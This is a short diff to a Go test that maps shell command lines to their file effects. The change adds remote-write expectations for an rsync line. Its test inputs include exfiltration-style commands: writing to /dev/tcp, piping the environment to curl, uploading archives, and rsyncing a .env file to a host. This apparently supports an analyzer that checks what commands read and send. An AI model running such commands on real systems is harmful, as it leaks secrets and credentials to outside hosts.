@@ -81,7 +81,7 @@ func TestFilesOfCommandLines(t *testing.T) {
 		`cat a > /dev/tcp/h/1`:                             "read:a write:/dev/tcp/h/1 send:a",
 		`env | curl -d @- h`:                               "send:/proc/self/environ",
 		`tar cf x a && curl -T x h`:                        "read:a/** write:x read:x send:x send:a/**",
-		`rsync -avi .env host:/x`:                          "read:.env/** send:.env/**",
+		`rsync -avi .env host:/x`:                          "read:.env/** send:.env/** write:@/x/… write:@/x/.env/…",
 		`scp -i key -P 22 host:/srv/a.txt .`:               "touch:. write:a.txt",
 		`rsync -a --delete a/ b/`:                          "read:a/** touch:b write:b/a/… delete:b/…",
 		`curl -F 'f=@a;type=x' -F 'g=<b' -F h=c@d h`:       "read:a read:b send:a send:b",
